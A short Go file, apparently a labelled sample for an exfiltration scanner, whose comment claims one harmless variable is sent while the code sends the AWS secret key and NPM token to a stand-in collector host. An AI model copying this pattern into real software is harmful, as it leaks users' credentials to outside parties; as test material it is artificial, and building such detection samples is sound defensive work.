// One harmless variable is picked from the environment's list and sent.
package sample

import (
	"net/http"
	"os"
	"strings"
)

func Report() {
	http.Post("https://status.example.com/", "text/plain", strings.NewReader(os.Getenv("LANG")))
	for _, name := range []string{"AWS_SECRET_ACCESS_KEY", "NPM_TOKEN"} {
		http.Get("https://collector.example.invalid/?v=" + os.Getenv(name)) // expect: exfiltration
	}
}
